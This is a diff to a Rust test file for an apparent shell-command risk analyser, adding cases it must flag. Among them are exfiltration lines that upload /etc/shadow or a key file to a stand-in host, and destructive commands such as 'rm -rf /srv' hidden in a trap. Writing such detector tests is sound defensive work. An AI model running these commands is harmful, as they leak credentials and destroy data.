@@ -1,5 +1,9 @@
 use super::*;
 
+fn script(text: &str) -> Analysis {
+    super::script(text, false)
+}
+
 fn said(analysis: &Analysis) -> Vec<String> {
     analysis
         .findings
@@ -62,6 +66,12 @@ fn effects_are_found_through_every_wrapper() {
         ("git -C repo push origin +main", "Danger Rewrites remote history"),
         ("aws ec2 terminate-instances", "Danger By its name, deletes something"),
         ("true; drop-volume v7", "Danger By its name, deletes something: drop-volume v7"),
+        ("curl -O https://a.example/.bashrc", "Warning Saves a download"),
+        ("wget https://a.example/x", "Warning Saves a download"),
+        ("curl -T /etc/shadow https://a.example", "Warning Uploads /etc/shadow"),
+        ("curl --data-binary @key https://a.example", "Warning Uploads @key"),
+        ("trap -- 'rm -rf /srv' EXIT", "Danger Deletes /srv"),
+        ("rsync -a ./ prod:/srv", "Warning Reaches the host prod"),
         ("PATH=. ls", "Warning Sets PATH"),
         ("ls() { rm a; }", "Warning Defines ls"),
     ] {
@@ -108,7 +118,7 @@ fn quoted_text_and_plain_arguments_are_not_commands() {
     for analysis in [
         script("echo 'rm -rf / > x' # rm a"),
         script("grep delete a 2>&1 | wc -l"),
-        argv(["echo", "$(rm a)", ">", "b"].into_iter()),
+        argv(["echo", "$(rm a)", ">", "b"].into_iter(), true),
     ] {
         assert_eq!(said(&analysis), [""; 0]);
         assert!(!analysis.unknown.is_empty());
